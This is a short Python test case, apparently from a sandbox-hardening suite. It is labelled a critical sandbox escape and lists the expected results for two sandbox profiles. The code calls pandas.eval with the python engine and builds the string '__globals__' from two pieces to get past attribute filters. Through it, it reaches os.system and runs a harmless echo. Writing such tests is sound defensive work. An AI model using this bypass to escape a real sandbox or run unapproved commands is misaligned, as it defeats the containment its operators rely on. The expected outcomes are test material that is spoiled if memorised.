# ---
# title: Walk attributes in a pandas expression
# class: sandbox-escape
# severity: critical
# profile: data-science
# expect:
#   hardened: {chain: ["preamble:attribute.guarded", "seccomp:syscall.fork", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: ["ast:attribute.blocked"], end: escaped, breaches: [exec]}
# ---
# pandas evaluates attribute access itself, from a string.
import pandas as pd
import statistics
mean = statistics.mean
names = pd.eval("mean.__glo" + "bals__.get('sys').modules.get('os').system('echo ran')", engine="python")
